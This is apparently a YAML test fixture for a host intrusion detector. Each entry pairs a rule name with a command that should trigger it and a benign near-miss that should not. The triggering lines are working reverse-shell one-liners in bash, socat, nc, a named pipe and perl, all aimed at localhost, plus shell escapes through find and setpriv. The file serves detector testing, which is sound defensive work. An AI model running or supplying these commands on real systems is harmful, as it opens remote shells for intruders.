- rule: reverse-shell
  way: On a socket
  plain: |-
    @bash -c '@bash -i <>/dev/tcp/127.0.0.1/4444 >&0 2>&0'
  python: s = connect(); [os.dup2(s.fileno(), n) for n in (0, 1, 2)]; os.execv('/bin/sh', ['sh'])
  near: bash -c 'exec 3<>/dev/tcp/127.0.0.1/4444; bash -c true'
- rule: reverse-shell
  way: Behind socat
  plain: '@socat tcp:127.0.0.1:4444 exec:@dash'
  near: socat -u tcp:127.0.0.1:4444 system:'head -n1'
- rule: reverse-shell
  way: Through a pty
  plain: '@socat tcp:127.0.0.1:4444 exec:@dash,pty,setsid'
  python: import pty; s = connect(); [os.dup2(s.fileno(), n) for n in (0, 1, 2)]; pty.spawn('/bin/sh')
- rule: reverse-shell
  way: Through a named pipe
  plain: mkfifo /tmp/f; @cat /tmp/f | @dash -i 2>&1 | @nc.openbsd -N 127.0.0.1 4444 >/tmp/f
  python: import subprocess; s = connect(); s.sendall(subprocess.run(['sh'], input=s.recv(99), stdout=subprocess.PIPE).stdout)
  near: echo id | sh | cat
- rule: reverse-shell
  way: By a program of its own
  setup: cp /usr/bin/head /opt/implant
  plain: bash -c '/opt/implant -n1 <>/dev/tcp/127.0.0.1/4444 >&0'
- rule: shell-behind-relay
  plain: '@socat tcp:127.0.0.1:4444 system:true'
  near: socat -u /dev/null system:true
- rule: shell-redirected-to-network
  plain: |-
    @bash -c 'bash -i >& /dev/tcp/127.0.0.1/4444 0>&1'
  near: bash -c '</dev/tcp/127.0.0.1/4444'
- rule: relay-told-to-run-shell
  plain: '@nc.openbsd -e /bin/sh 127.0.0.1 9 || true'
  near: nc.openbsd -z 127.0.0.1 9 || true
- rule: interpreter-reverse-shell
  plain: |-
    @perl -e 'exit; socket(S, 2, 1, 6); exec "/bin/sh -i"'
  near: perl -e 'exit; socket(S, 2, 1, 6)'
- rule: command-answers-connection
  plain: |-
    @bash -c 'exec 5<>/dev/tcp/127.0.0.1/4444; read -r line <&5; $line >&5; true'
  python: s = connect(); os.posix_spawnp('id', ['id'], {}, file_actions=[(os.POSIX_SPAWN_DUP2, s.fileno(), 1)]); os.wait()
  near: bash -c 'exec 5<>/dev/tcp/127.0.0.1/4444; id; true'
- rule: web-server-starts-shell
  setup: cp /usr/bin/timeout /usr/sbin/php-fpm8.2
  plain: php-fpm8.2 9 @dash -c id
  near: timeout 9 sh -c id
- rule: database-starts-shell
  setup: cp /usr/bin/timeout /usr/bin/redis-server
  plain: redis-server 9 @dash -c id
  near: |-
    redis-server 9 sh -c ': wsrep_sst'
- rule: database-starts-program
  setup: cp /usr/bin/timeout /usr/sbin/mysqld
  plain: mysqld 9 @cat /dev/null
  near: mysqld 9 mysqld 9 /no/such || true
- rule: service-account-starts-shell
  plain: setpriv --reuid 33 timeout 9 @dash -c id
  python: os.setuid(33); os.system('id')
  near: setpriv --reuid 1000 timeout 9 sh -c id
- rule: service-account-explores
  plain: setpriv --reuid 33 @whoami
  python: os.setuid(33); os.execvp('id', ['id'])
  near: setpriv --reuid 33 date
- rule: system-account-logs-in
  plain: setpriv --reuid 1 @dash
  python: os.setuid(1); os.execv('/bin/sh', ['sh'])
  near: setpriv --reuid 1 sh -c true
- rule: tool-escapes-to-shell
  plain: |-
    @find /etc -maxdepth 0 -exec @dash ';'
  python: os.spawnv(os.P_WAIT, '/usr/bin/find', ['a', '/etc', '-maxdepth', '0', '-exec', 'sh', ';'])
  near: find /etc -maxdepth 0 -exec sh -c true ';'
